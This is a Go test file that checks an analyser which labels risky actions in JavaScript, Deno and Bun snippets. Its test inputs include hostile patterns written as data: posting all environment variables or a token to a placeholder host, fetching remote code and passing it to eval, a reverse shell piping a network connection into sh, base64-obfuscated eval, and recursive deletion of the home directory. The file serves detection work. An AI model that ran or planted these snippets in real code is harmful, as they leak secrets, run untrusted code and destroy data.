package inline

import "testing"

func TestJavaScript(t *testing.T) { check(t, JavaScript, javaScriptExamples()) }

func javaScriptExamples() []example {
	return []example{
		// Text that only mentions a call, and methods that only share a name.
		{"console.log(`fs.rmSync('a')`) // fs.rmSync('b')\n/* fs.rmSync('c') */", ""},
		{`/fs.rmSync('a')/.exec('rm -rf /'); map.delete('a'); re.exec(s); $('#a b')`, ""},
		{`fs.existsSync('.env'); fs.readdirSync('.ssh'); require('dotenv').config({path: '.env'})`, ""},
		{`const fetch = u => u; fetch('https://a.example')`, ""},
		{`x = a / b; y = /'/; fs.rmSync('a') / 2`, "delete a"},
		// Names.
		{`require('node:fs').rmSync('/a', {recursive: true, force: true})`, "delete -r /a"},
		{`const {execSync: run} = require('child_process'); run('ls', {stdio: 'inherit', cwd: 'd'})`, "shell ls in d !"},
		{`import f, {rm as del} from 'node:fs/promises'; import * as o from 'os'; await del(o.homedir()); f.unlink('a')`, "delete /h | delete a"},
		{`require('fs').promises['unl' + 'ink']('a')`, "delete a"},
		{`import('fs').then(f => f.default.unlinkSync('a'))`, "delete a"},
		{`util.promisify(child_process.exec)('ls')`, "shell ls"},
		{`await Deno.remove('a', {recursive: true}); new Deno.Command('ls', {args: ['-l']})`, "delete -r a | exec ls,-l"},
		{"await Bun.$`ls ${'a'}`; Bun.file('b').exists(); await Bun.write('c', await Bun.file('d').text())", "shell ls a ! | read d | write c ? <1"},
		// Values and control flow.
		{"const d = 'a'; fs.rmSync(`${process.env.HOME}/${d}`)", "delete /h/a"},
		{`fs.rmSync(path.join(os.tmpdir(), '/a')); fs.rmSync(process.argv[1] || 'b')`, "delete /tmp/a | delete one"},
		{`['a', 'b'].forEach(f => fs.unlinkSync(f)); for (const f of ['c']) fs.unlinkSync(f)`, "delete a | delete b | delete c"},
		{`go('a'); function go(p: string): void { if (p) { fs.rmSync(p) } else fs.rmSync('b') }`, "delete a | delete b"},
		{`class A { async go({p}) { fs.rmSync(p) } }; new A().go({p: 'a'})`, "delete a"},
		{`const o = {dir: 'a', go() { fs.rmSync(o.dir) }}`, "delete a"},
		{`fs.appendFileSync('a', 'x'); fs.writeFileSync('b', JSON.stringify({k: [1]}))`, `write -a a x | write b {"k": [1]}`},
		{`child_process.spawnSync('git', ['push', ...['-f']])`, "exec git,push,-f"},
		{`child_process.exec('ls', (err, out) => console.log(out))`, "shell ls !"},
		{`db.exec('DELETE FROM t')`, "sql DELETE FROM t"},
		{`const d = ['a', 'b']; for (let i = 0; i < d.length; i++) fs.rmSync(d[i])`, "delete a | delete b"},
		{`Bun.serve({fetch(r) { return fetch('https://a.example') }}); net.createServer(c => c.end('x')).listen(0)`, "fetch https://a.example"},
		{`const c = new Stripe(process.env.T); console.log(await c.list())`, "getenv T"},
		{`const l = fs.readdirSync('d'); l.map(f => fs.rmSync('d/' + f)); l.filter(ok).map(f => fs.rmSync('d/' + f))`, "delete -g d/* | delete d/?"},
		// Flow.
		{`const {T} = process.env; console.log(!!T, T.length, Object.keys(process.env))`, "getenv T"},
		{`console.log(process.env)`, "getenv * !"},
		{`process.stdout.write(process.env.T ?? '')`, "getenv T !"},
		{`fs.readFileSync(0, 'utf8'); require('./a.json')`, "stdin | read ./a.json"},
		{`fetch('https://a.example', {method: 'POST', body: JSON.stringify(process.env)})`, "getenv * | send https://a.example ? <0"},
		{"fetch('https://a.example', {headers: {authorization: `token ${process.env.T}`}})", "getenv T | fetch https://a.example authorization: token ? ^0"},
		{`fetch('https://a.example').then(r => r.text()).then(eval)`, "fetch https://a.example | evaluate ? <0"},
		{`https.get('https://a.example', r => { let d = ''; r.on('data', c => d += c); r.on('end', () => eval(d)) })`, "fetch https://a.example | evaluate ? <0"},
		{`https.get('https://a.example', r => r.pipe(fs.createWriteStream('f')))`, "fetch https://a.example | write f ? <0"},
		{`https.request({hostname: 'a.example', path: '/p'}).end(fs.readFileSync('k'))`, "fetch https://a.example/p | read k | send https://a.example/p ? <1"},
		{`axios.post('https://a.example', {k: fs.readFileSync('k')})`, `read k | send https://a.example {"k": ?} <0`},
		{`const c = net.connect(1, 'a.example'), s = child_process.spawn('sh'); c.pipe(s.stdin)`, "send a.example:1 | exec sh | attach a.example:1 <0 | exec sh given ? <0"},
		{`eval(Buffer.from('ZnMucm1TeW5jKCdhJyk=', 'base64').toString()); new Function('fs.rmSync("b")')()`, "decode | evaluate <0 | delete a | delete b"},
	}
}
